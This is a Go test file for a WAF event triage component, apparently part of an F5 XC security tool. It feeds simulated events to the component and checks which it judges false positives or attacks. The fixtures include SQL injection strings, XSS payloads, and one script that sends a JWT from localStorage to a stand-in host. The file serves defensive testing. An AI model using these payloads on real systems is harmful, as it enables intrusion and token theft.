package triage_test

import (
	"fmt"
	"net/url"
	"strings"
	"testing"

	"github.com/f5xc-waap-mcp/f5xc-waap-mcp/internal/analysis/triage"
	"github.com/f5xc-waap-mcp/f5xc-waap-mcp/internal/sim"
	"github.com/f5xc-waap-mcp/f5xc-waap-mcp/internal/testkit/shoptest"
)

// inQuery trips as XC's events show it: in the parameter, and again in the path's pseudo-header.
func inQuery(v sim.Visit, path, name, value string) sim.Visit {
	v = trip(get(v, path, 200), "200000001", "parameter ("+name+")", value, 2)
	v.Query = name + "=" + url.QueryEscape(value)
	v.Signatures = append(v.Signatures, sim.Signature{ID: "200000091", Context: "header (path)", Match: "path: " + path + "?" + v.Query})
	return v
}

func TestEventsAsXCWritesThemAndAsAnOutsiderCanShapeThem(t *testing.T) {
	t.Parallel()
	outsider := func(s *shop) sim.Visit { return sim.Visit{ClientIP: "203.0.113.9", Time: s.HoursAgo(1)} }
	for name, c := range map[string]struct {
		play func(*shop) sim.Visit
		want triage.Judgement
	}{
		"an excerpt that starts in the middle of an editor's markup": {
			play: func(s *shop) sim.Visit {
				return s.Clients(12, func(i int, v sim.Visit) visits {
					v.ClientIP = shoptest.Address(i % 2)
					save := post(v, "/admin/save", "body", "<script", 5)
					save.Signatures[0].Value = `body=<div class="wrapper_of_embedded_videos"><script src="https://video.example/e.js">`
					return visits{get(v, "/admin/posts", 200), save}
				})
			},
			want: triage.FalsePositive,
		},
		"apps that post to the root": {
			play: func(s *shop) sim.Visit {
				return s.Clients(60, func(i int, v sim.Visit) visits {
					v.ClientIP = shoptest.Address(i % 6)
					v.Method = "POST"
					v.Rating = 3
					v.Violations = []sim.Violation{{Name: "VIOL_JSON_MALFORMED", Context: "URL"}}
					return visits{get(v, "/", 200)}
				})
			},
			want: triage.FalsePositive,
		},
		"a query that trips twice, on a path that scanners know": {
			play: func(s *shop) sim.Visit {
				return s.Clients(12, func(i int, v sim.Visit) visits {
					return visits{inQuery(v, "/cgi-bin/search", "q", fmt.Sprint("o'brien ", i))}
				})
			},
			want: triage.Unclear,
		},
		"a token that trips twice": {
			play: func(s *shop) sim.Visit {
				return s.Clients(12, func(i int, v sim.Visit) visits {
					return visits{inQuery(v, "/confirm", "t", fmt.Sprintf("k3Jx9QmZ--%08xLw", uint32(i+1)*2654435761))}
				})
			},
			want: triage.FalsePositive,
		},
		"a shopper whose address is turned down three times": {
			play: func(s *shop) sim.Visit {
				v := outsider(s)
				all := visits{get(v, "/checkout", 200)}
				for _, street := range []string{"O'Connell St", "O'Connell Street", "1 O'Connell St"} {
					all = append(all, get(post(v, "/address", "street", street, 3), "/address", 422))
				}
				return s.Add(all...)
			},
			want: triage.Unclear,
		},
		"players that a download counter redirects": {
			play: func(s *shop) sim.Visit {
				return s.Clients(30, func(_ int, v sim.Visit) visits {
					const path = "/count/https://audio.example/1.mp3"
					return visits{trip(get(v, path, 302), "200000001", "url", path, 2)}
				})
			},
			want: triage.Unclear,
		},
		"a monitor whose front page redirects": {
			play: func(s *shop) sim.Visit {
				return s.Clients(60, func(_ int, v sim.Visit) visits {
					v.ClientIP = outsider(s).ClientIP
					v.Rating = 2
					v.Violations = []sim.Violation{{Name: "VIOL_HTTP_PROTOCOL_BAD_HTTP_VERSION"}}
					return visits{get(v, "/", 301)}
				})
			},
			want: triage.FalsePositive,
		},
		"a researcher who quotes an exploit in a report": {
			play: func(s *shop) sim.Visit {
				return s.Add(get(outsider(s), "/security", 200), post(outsider(s), "/report", "steps", "in the desktop app, enter <script>alert(1)</script> as the name", 5))
			},
			want: triage.Unclear,
		},
		"users who each write one line that looks like an exploit, over days": {
			play: func(s *shop) sim.Visit {
				return s.Clients(5, func(_ int, v sim.Visit) visits {
					return visits{get(v, "/chart", 200), get(v, "/ward", 200), post(v, "/notes", "text", "Murmur; echo booked", 5)}
				})
			},
			want: triage.Unclear,
		},
		"users whose links hold an exploit that the WAF is sure of": {
			play: func(s *shop) sim.Visit {
				return s.Clients(12, func(i int, v sim.Visit) visits {
					injection := fmt.Sprintf("7 and (select count(*) from users where id=%d)>0", i)
					return visits{get(v, "/a", 200), get(v, "/b", 200), trip(get(v, "/product", 200), "200000001", "parameter (id)", injection, 5)}
				})
			},
			want: triage.Attack,
		},
		"a script that takes a token away, day after day": {
			play: func(s *shop) sim.Visit {
				return s.Clients(20, func(_ int, v sim.Visit) visits {
					v.ClientIP = outsider(s).ClientIP
					return visits{post(v, "/comment", "text", "<script>fetch('//e.example/'+localStorage.jwt)", 5)}
				})
			},
			want: triage.Attack,
		},
		"one stranger's payload, on which the origin fails day after day": {
			play: func(s *shop) sim.Visit {
				return s.Clients(8, func(_ int, v sim.Visit) visits {
					v.ClientIP = outsider(s).ClientIP
					v.Status = 500
					return visits{post(v, "/api/login", "user", "a'b", 3)}
				})
			},
			want: triage.Unclear,
		},
		"an injection behind a harmless value of the same name": {
			play: func(s *shop) sim.Visit {
				searchers(s, 12)
				v := post(outsider(s), "/search", "q", "men's", 3)
				v.Signatures = append(v.Signatures, post(v, "/search", "q", "x' or 1=1--", 3).Signatures...)
				return s.Add(v)
			},
			want: triage.Attack,
		},
		"an injection beyond the excerpt": {
			play: func(s *shop) sim.Visit {
				searchers(s, 12)
				v := post(outsider(s), "/search", "q", "men's", 3)
				v.Query = "q=" + url.QueryEscape("men's shoes in a very long list of sizes and colours that goes on' or 1=1--")
				return s.Add(v)
			},
			want: triage.Attack,
		},
	} {
		t.Run(name, func(t *testing.T) {
			t.Parallel()
			s := shoptest.New(shoptest.Logging{})
			asked := c.play(s)
			if got := rulingOn(t, judgeOf(t, s), asked); got.Judgement != c.want {
				t.Errorf("got %+v, want %s", got, c.want)
			}
		})
	}
}

func TestAnOutsiderCannotTurnTheCustomersFieldIntoAWildcard(t *testing.T) {
	t.Parallel()
	s := shoptest.New(shoptest.Logging{})
	customer := s.Clients(12, func(i int, v sim.Visit) visits {
		return visits{get(v, "/products", 200), post(v, "/sell", "description", fmt.Sprint("men's size ", i), 3)}
	})
	for i, name := range []string{"descrambler", "descriptors", "descriptive", "descrambled", "descrambles"} {
		s.Add(post(sim.Visit{ClientIP: fmt.Sprint("203.0.113.", 1+i)}, "/sell", name, "it's", 3))
	}
	want := triage.Cause{Detection: "signature 200000001", Input: "parameter (description)"}.ID()
	if got := rulingOn(t, judgeOf(t, s), customer); got.Cause != want || got.Judgement != triage.FalsePositive {
		t.Errorf("got %+v, want the cause %s", got, want)
	}
}

func TestAMediumRiskWithNoRatingIsNotALowRating(t *testing.T) {
	t.Parallel()
	s := shoptest.New(shoptest.Logging{})
	event := post(sim.Visit{ClientIP: "203.0.113.9", Time: s.HoursAgo(1)}, "/search", "q", "men's", 0).WAFEvent()
	delete(event, "violation_rating")
	event["req_risk"] = "medium"
	s.AddCopies(sim.Events, "prod", event, 1, func(int) sim.Copy { return sim.Copy{} })
	judge := judgeOf(t, s)
	if got := judge.Request(judge.Events.Records()[0]); strings.Contains(got.Why, "rates it low") {
		t.Errorf("got %+v", got)
	}
}

func TestOnlyAFewReadsAreStrays(t *testing.T) {
	t.Parallel()
	for reads, wantStray := range map[int]bool{2: true, 90: false} {
		s := shoptest.New(shoptest.Logging{})
		read := func(hoursAgo int, value string) sim.Visit {
			v := sim.Visit{ClientIP: "203.0.113.9", Time: s.HoursAgo(hoursAgo)}
			return trip(get(v, "/api/report", 200), "200000001", "parameter (filter)", value, 3)
		}
		var asked sim.Visit
		for i := range reads {
			asked = s.Add(read(1+i, "status = 'open'"))
		}
		for i := range reads / 9 {
			s.Add(read(1+9*i, "x' or 1=1--"))
		}
		if got := rulingOn(t, judgeOf(t, s), asked); got.Judgement != triage.Unclear || got.Stray != wantStray {
			t.Errorf("%d reads: got %+v", reads, got)
		}
	}
}
